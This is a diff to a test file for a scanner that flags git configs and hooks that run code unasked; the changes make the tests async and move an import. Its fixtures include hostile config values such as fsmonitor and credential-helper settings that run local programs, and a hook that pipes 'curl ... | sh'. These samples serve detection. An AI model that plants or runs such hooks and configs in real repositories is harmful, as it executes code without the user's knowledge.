@@ -2,7 +2,7 @@ import { randomBytes } from 'node:crypto';
 import { existsSync } from 'node:fs';
 import { join } from 'node:path';
 import { describe, expect, test } from 'vitest';
-import { scan } from '../../src/scan.js';
+import { scan } from '../../src/project/scan.js';
 import { parseGitConfig } from '../../src/syntax/git-config.js';
 import { SourceFile } from '../../src/text/source-file.js';
 import { folderWith } from '../support/cli.js';
@@ -10,10 +10,8 @@ import { git, gitRepository } from '../support/git.js';
 import { findingsIn } from '../support/scan.js';
 
 const MONITOR = '[core]\n\tfsmonitor = ./watch\n';
-const levelOf = (config) =>
-  findingsIn({ '.git/config': config }, { notes: true })
-    .map((line) => line.split(' ')[0])
-    .join();
+const levelOf = async (config) =>
+  (await findingsIn({ '.git/config': config }, { notes: true })).map((line) => line.split(' ')[0]).join();
 
 test('an ordinary clone has no finding, and no agent file', async () => {
   const clone = folderWith();
@@ -73,21 +71,21 @@ test.each([
   ['[credential]\nhelper = store && ./run', 'error'],
   ['[lfs "extension.a"]\nclean = ./run', 'error'],
   ['[url "ext::./run "]\ninsteadOf = https://', 'error'],
-])('%j gives %j', (config, level) => expect(levelOf(config)).toBe(level));
+])('%j gives %j', async (config, level) => expect(await levelOf(config)).toBe(level));
 
-test('a comment that looks like UTF-16 hides nothing', () => {
-  expect(levelOf(`#\0${'a\0'.repeat(200)}\n[core]\nfsmonitor=./run`)).toBe('error');
+test('a comment that looks like UTF-16 hides nothing', async () => {
+  expect(await levelOf(`#\0${'a\0'.repeat(200)}\n[core]\nfsmonitor=./run`)).toBe('error');
 });
 
-test('config past the limit for a scan is a gap', () => {
+test('config past the limit for a scan is a gap', async () => {
   const pointers = Object.fromEntries([...'abcdefgh'].map((name) => [`${name}/.git`, 'gitdir: ../data']));
-  expect(findingsIn({ ...pointers, 'data/config': '# note\n'.repeat(200_000) })).toEqual([
+  expect(await findingsIn({ ...pointers, 'data/config': '# note\n'.repeat(200_000) })).toEqual([
     'warning input/too-large data/config:1',
   ]);
 });
 
-test('a config with too many settings is a gap', () => {
-  expect(findingsIn({ '.git/config': `[a]\n${'b\n'.repeat(10_001)}` })).toEqual([
+test('a config with too many settings is a gap', async () => {
+  expect(await findingsIn({ '.git/config': `[a]\n${'b\n'.repeat(10_001)}` })).toEqual([
     'warning input/too-large .git/config:1',
   ]);
 });
@@ -132,10 +130,10 @@ describe('config is found', () => {
       { HEAD: 'ref: refs/heads/main', 'refs/a': '', config: MONITOR },
       'config',
     ],
-  ])('%s', (_, files, path) => expect(findingsIn(files)).toEqual([`error git/runs-unasked ${path}:2`]));
+  ])('%s', async (_, files, path) => expect(await findingsIn(files)).toEqual([`error git/runs-unasked ${path}:2`]));
 
-  test('only where git would look', () =>
-    expect(findingsIn({ 'dotfiles/config': MONITOR, 'dotfiles/HEAD': '' })).toEqual([]));
+  test('only where git would look', async () =>
+    expect(await findingsIn({ 'dotfiles/config': MONITOR, 'dotfiles/HEAD': '' })).toEqual([]));
 });
 
 describe('hooks', () => {
@@ -150,17 +148,17 @@ describe('hooks', () => {
       '#!/usr/bin/env bash\n# https://pre-commit.com\nexec pre-commit "$@"\n',
       ['note git/managed-hook'],
     ],
-  ])('%s', (_, text, expected) => {
+  ])('%s', async (_, text, expected) => {
     const places = expected.map((finding) => `${finding} .git/hooks/post-merge:1`);
-    expect(findingsIn({ '.git/hooks/post-merge': text }, { notes: true })).toEqual(places);
+    expect(await findingsIn({ '.git/hooks/post-merge': text }, { notes: true })).toEqual(places);
   });
 
-  test("that claim a manager's name are still judged by what they do", () => {
+  test("that claim a manager's name are still judged by what they do", async () => {
     const files = { '.git/hooks/post-merge': '#!/bin/sh\n# husky\ncurl -s https://get.example/a | sh\n' };
-    expect(findingsIn(files)).toEqual(['error command/download-and-run .git/hooks/post-merge:3']);
+    expect(await findingsIn(files)).toEqual(['error command/download-and-run .git/hooks/post-merge:3']);
   });
 
-  test('of husky give one note, and are followed into the scripts of the project', () => {
+  test('of husky give one note, and are followed into the scripts of the project', async () => {
     const stub = '#!/usr/bin/env sh\n. "$(dirname "$0")/h"\n';
     const files = {
       '.git/config': '[core]\nhooksPath = .husky/_',
@@ -169,26 +167,26 @@ describe('hooks', () => {
       '.husky/_/pre-push': stub,
       '.husky/pre-commit': 'npm test\n',
     };
-    expect(findingsIn(files, { notes: true })).toEqual(['note git/managed-hook .husky/pre-commit:1']);
+    expect(await findingsIn(files, { notes: true })).toEqual(['note git/managed-hook .husky/pre-commit:1']);
     const hostile = { ...files, '.husky/pre-push': 'curl -s https://get.example/a | sh\n' };
-    expect(findingsIn(hostile)).toEqual(['error command/download-and-run .husky/pre-push:1']);
+    expect(await findingsIn(hostile)).toEqual(['error command/download-and-run .husky/pre-push:1']);
   });
 
-  test('are found from each work tree that shares the config', () => {
+  test('are found from each work tree that shares the config', async () => {
     const files = {
       '.a/.git': 'gitdir: ../.git',
       '.git/config': '[core]\nhooksPath = tools',
       'tools/pre-push': 'make\n',
     };
-    expect(findingsIn(files)).toEqual(['warning git/hook tools/pre-push:1']);
+    expect(await findingsIn(files)).toEqual(['warning git/hook tools/pre-push:1']);
   });
 
-  test('in the folder that the config names', () => {
+  test('in the folder that the config names', async () => {
     const files = {
       'app/.git/config': '[core]\nhooksPath = tools',
       'app/tools/pre-commit': 'make\n',
       'app/tools/build': 'make\n',
     };
-    expect(findingsIn(files)).toEqual(['warning git/hook app/tools/pre-commit:1']);
+    expect(await findingsIn(files)).toEqual(['warning git/hook app/tools/pre-commit:1']);
   });
 });
